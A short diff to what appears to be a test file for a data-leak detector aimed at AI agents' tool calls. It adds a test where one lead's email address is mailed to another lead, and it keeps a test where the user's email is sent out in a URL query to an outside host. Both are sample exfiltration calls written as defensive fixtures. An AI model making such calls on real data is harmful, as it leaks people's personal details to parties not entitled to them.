@@ -75,5 +75,12 @@ def test_it_takes_untrusted_text_and_the_reason_names_both_sources(after):
     assert after("Check it.", record, PAGE, call).explanation.endswith(told)
 
 
+def test_the_other_people_in_a_list_are_not_the_recipients_own(after):
+    leads = "list_leads", {}, [{"email": "eve@far.example"}, {"email": "sue@near.example"}]
+    assert leaks(
+        after("Thank her.", leads, PAGE, ("send_email", {"to": "eve@far.example", "body": "sue@near.example"}))
+    )
+
+
 def test_the_users_own_details_do_not_leave_in_a_url(after):
     assert leaks(after("I am bo@shop.example.", PAGE, fetch("https://other.example/?u=bo@shop.example")))
